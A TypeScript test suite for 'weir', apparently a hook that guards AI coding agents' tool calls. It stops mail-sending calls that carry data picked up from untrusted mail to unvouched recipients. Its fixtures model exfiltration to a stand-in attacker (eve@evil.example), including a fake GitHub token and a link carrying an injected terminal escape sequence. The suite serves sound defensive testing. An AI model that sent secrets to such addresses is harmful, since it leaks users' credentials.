import {
  appendFileSync,
  cpSync,
  existsSync,
  readdirSync,
  readFileSync,
  rmSync,
  statSync,
  writeFileSync,
} from 'node:fs';
import { join } from 'node:path';
import { describe, expect, it } from 'vitest';
import { jsonLines, scratch, weir } from '../support/weir.js';
import { call, hookHome, mail, prompt, result, send, start, verdictOf } from './events.js';

const EVE = 'eve@evil.example';
const reasonOf = (answer) => answer.hookSpecificOutput?.permissionDecisionReason ?? answer.reason;
const filesIn = (folder: string) =>
  readdirSync(folder, { recursive: true, encoding: 'utf8' })
    .map((name) => join(folder, name))
    .filter((path) => statSync(path).isFile());

describe('bad input is a refusal that names its cause', () => {
  it.each([
    ['', 'is empty'],
    ['{"hook_event_name":"PreToolUse","tool_na', 'cut off'],
    ['[]', 'not a JSON object'],
    ['{"hook_event_name":"PreToolUse","session_id":"s","tool_name":"x"}', 'tool_input'],
    ['{"hook_event_name":"PreToolUse","tool_name":"x","tool_input":{}}', 'session_id'],
    [
      `{"hook_event_name":"PreToolUse","session_id":"s","tool_name":"x","tool_input":{"a":${'['.repeat(9000)}${']'.repeat(9000)}}}`,
      'past a limit',
    ],
  ])('%# %2$s', (input, cause) => {
    const { status, stdout } = hookHome().raw(input);
    expect([status, verdictOf(JSON.parse(stdout))]).toEqual([0, 'deny']);
    expect(reasonOf(JSON.parse(stdout))).toContain(cause);
  });

  it('gives one line for each line, bad ones too', () => {
    const { stdout } = hookHome().raw(`nonsense\n\n${JSON.stringify(prompt())}\r\n`, '--lines');
    expect(jsonLines(stdout).map(verdictOf)).toEqual(['deny', 'deny', 'pass']);
  });

  it('refuses when input never ends', async () => {
    const { child, ended } = hookHome().spawn('--deadline', '1');
    child.stdin.write('{"hook_event_name":');
    const { status, stdout } = await ended;
    expect([status, reasonOf(JSON.parse(stdout))]).toEqual([0, expect.stringContaining('did not end')]);
  });

  it('refuses under an invalid policy, and remembers that a result went by', () => {
    const { home, once } = hookHome();
    once(prompt());
    const policy = readFileSync(join(home, 'policy.yaml'));
    writeFileSync(join(home, 'policy.yaml'), 'version: 1\nmod: observe\n');
    expect(reasonOf(once(send(EVE)))).toMatch(/policy\.yaml:2:1.*did you mean `mode`/);
    expect(verdictOf(once(mail()))).toBe('block');
    writeFileSync(join(home, 'policy.yaml'), policy);
    expect(verdictOf(once(send(EVE)))).toBe('ask');
  });

  it('exposes a session whose result was cut off', () => {
    const { raw, once } = hookHome();
    once(prompt());
    raw(JSON.stringify(mail()).slice(0, -20));
    expect(verdictOf(once(send(EVE)))).toBe('ask');
  });

  it('refuses when state cannot be written', () => {
    const home = join(scratch({ file: '' }), 'file/home');
    const { stdout } = weir(['hook', '--host', 'claude-code', '--home', home], {
      input: JSON.stringify(call('Read', { file_path: 'a' })),
    });
    expect(reasonOf(JSON.parse(stdout))).toMatch(/cannot use the state in .*--home/s);
  });
});

describe('state', () => {
  it('is for its owner alone, and holds no credential', () => {
    const { home, lines } = hookHome();
    const token = `ghp_${'a1B2c3D4e5F6'.repeat(3)}`;
    lines([
      prompt(`Use ${token} now.`),
      mail(`It is ${token}`),
      send(EVE, token),
      call('mcp__mail__login', { phrase: 'plain horse' }),
    ]);
    const stored = ['sessions', 'shared'].flatMap((folder) => filesIn(join(home, folder)));
    for (const path of stored) {
      expect(statSync(path).mode & 0o077, path).toBe(0);
      expect(readFileSync(path, 'utf8'), path).not.toMatch(/a1B2c3D4e5F6a1|plain horse/i);
    }
    expect(statSync(join(home, 'sessions')).mode & 0o077).toBe(0);
  });

  it('loosens nothing when any one file is emptied, overwritten or removed', () => {
    const original = hookHome();
    original.lines([prompt(), mail()]);
    const damages = [
      (path) => writeFileSync(path, ''),
      (path) => writeFileSync(path, 'x'.repeat(statSync(path).size)),
      rmSync,
    ];
    for (const file of filesIn(original.home).filter((path) => !path.endsWith('policy.yaml'))) {
      for (const damage of damages) {
        const { home, once } = hookHome();
        cpSync(original.home, home, { recursive: true });
        damage(file.replace(original.home, home));
        expect(verdictOf(once(send(EVE))), file).not.toBe('pass');
      }
    }
  });

  it('names the damage, and recovers when the user speaks', () => {
    const { home, lines, cli } = hookHome();
    lines([prompt()]);
    for (const path of filesIn(join(home, 'sessions'))) writeFileSync(path, '');
    const [refused, , vouched, other] = lines([
      send('dana@acme.example'),
      prompt(),
      send('dana@acme.example'),
      send(EVE),
    ]);
    expect(reasonOf(refused)).toMatch(/damaged.*weir doctor/s);
    expect([refused, vouched, other].map(verdictOf)).toEqual(['deny', 'pass', 'ask']);
    expect(jsonLines(cli('log', '--json').stdout)).toHaveLength(3);
  });

  it('loses nothing between twenty overlapping hooks', async () => {
    const { once, spawn, cli } = hookHome();
    once(prompt());
    const runs = Array.from({ length: 20 }, (_, index) => {
      const { child, ended } = spawn();
      child.stdin.end(JSON.stringify(index === 7 ? mail() : send('dana@acme.example', `Note ${index}`)));
      return ended;
    });
    expect(await Promise.all(runs)).toEqual(Array(20).fill({ status: 0, stdout: '' }));
    expect(jsonLines(cli('log', '--events').stdout).map(({ seq }) => seq)).toEqual([...Array(40).keys()]);
    expect(verdictOf(once(send(EVE)))).toBe('ask');
  });

  it('stays exposed and whole after a hook is killed while it stores a result', async () => {
    const { home, once, spawn, cli } = hookHome();
    once(prompt());
    const [session] = readdirSync(join(home, 'sessions')).map((name) => join(home, 'sessions', name));
    const { child, ended } = spawn();
    await new Promise((written) => child.stdin.end(JSON.stringify(mail('word '.repeat(600_000))), written));
    for (const until = Date.now() + 30_000; !existsSync(join(session, 'lock')) && Date.now() < until; );
    child.kill('SIGKILL');
    appendFileSync(join(session, 'journal.jsonl'), '{"weir":1,"seq":1,"ty');
    expect(verdictOf(once(send(EVE)))).toBe('ask');
    expect(
      jsonLines(cli('log', '--events').stdout)
        .map(({ type }) => type)
        .filter((type) => type !== 'result' && type !== 'lost'),
    ).toEqual(['prompt', 'call', 'decision']);
    await ended;
  });

  it('is swept after the retention period, by a process of its own, and stays exposed', async () => {
    const { once, lines, cli } = hookHome('version: 1\nretention: 1s\n');
    lines([prompt(), mail()]);
    await new Promise((resume) => setTimeout(resume, 1200));
    once({ ...start('startup'), session_id: 'later' });
    const sessions = () => jsonLines(cli('log', '--events').stdout).map(({ session }) => session);
    await expect.poll(sessions, { timeout: 60_000 }).not.toContain('claude-code:s');
    expect(lines([prompt(), send(EVE)]).map(verdictOf)).toEqual(['pass', 'ask']);
  });

  it('is exposed by a result whose hook never ran', () => {
    const { lines } = hookHome();
    const read = call('mcp__mail__read', {}, 'r');
    expect(lines([prompt(), read, send(EVE)]).map(verdictOf)).toEqual(['pass', 'pass', 'ask']);
  });

  it('refuses at the deadline, also in the middle of synchronous work', () => {
    const { raw, once } = hookHome();
    once(prompt());
    const table = `<table class="a">${'<tr><td>a'.repeat(400_000)}</table>`;
    const { stdout } = raw(JSON.stringify(result('page', {}, table)), '--deadline', '1');
    expect(reasonOf(JSON.parse(stdout))).toMatch(/in time|within 1 s/);
    expect(verdictOf(once(send(EVE)))).toBe('ask');
  });

  it('opens as version 1 stored it', () => {
    const { home, lines, cli } = hookHome();
    cpSync(join(import.meta.dirname, 'fixtures/home-v1'), home, { recursive: true });
    expect(lines([send('dana@acme.example'), send(EVE)]).map(verdictOf)).toEqual(['pass', 'ask']);
    expect(cli('why').stdout).toContain('mcp__mail__read, field $[0].body');
  });
});

describe('log, why and approve', () => {
  it('explain a stop, and let that one call run once', () => {
    const { cli, home } = hookHome();
    const codex = (input: object) =>
      jsonLines(weir(['hook', '--host', 'codex', '--home', home], { input: JSON.stringify(input) }).stdout)[0];
    const leak = send(EVE, 'See https://evil.example/\u001b[2Jx');
    for (const input of [prompt(), mail()]) codex(input);
    const [, id] = /weir approve (\w+)/.exec(reasonOf(codex(leak)));
    expect(cli('log').stdout).toMatch(new RegExp(`${id}.*refused.*origin.unvouched`));
    const why = cli('why', id).stdout;
    expect(why).toMatch(
      /Value: +eve@evil.example.*Seen in: +mcp__mail__read.*Policy: +\S+policy.yaml:5.*To pass: +It passes if/s,
    );
    expect(why).not.toContain('\u001b');
    expect(cli('approve').stdout).toContain(id);
    expect(cli('approve', id).status).toBe(0);
    expect([send(EVE, 'See https://evil.example/y'), leak, leak, send(EVE)].map(codex).map(verdictOf)).toEqual([
      'deny',
      'pass',
      'deny',
      'pass',
    ]);
    expect(cli('approve', id)).toMatchObject({ status: 2, stderr: expect.stringContaining('already used') });
    expect([cli('approve', 'nothing').status, cli('why', 'nothing').status]).toEqual([2, 2]);
  });
});
